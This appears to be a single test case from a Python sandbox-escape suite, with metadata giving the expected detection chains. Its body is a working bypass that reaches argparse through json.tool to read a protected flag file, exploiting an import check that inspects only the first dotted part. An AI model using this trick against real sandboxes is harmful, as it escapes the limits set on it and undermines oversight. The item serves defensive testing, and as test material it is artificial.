# ---
# title: Use an allowed package's command-line tool
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["preamble:module.withheld", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# Only the first dotted part is checked, and json.tool brings argparse and its file opener.
from json.tool import argparse as tool
print(tool.FileType()("/opt/app-root/flag.txt").read())
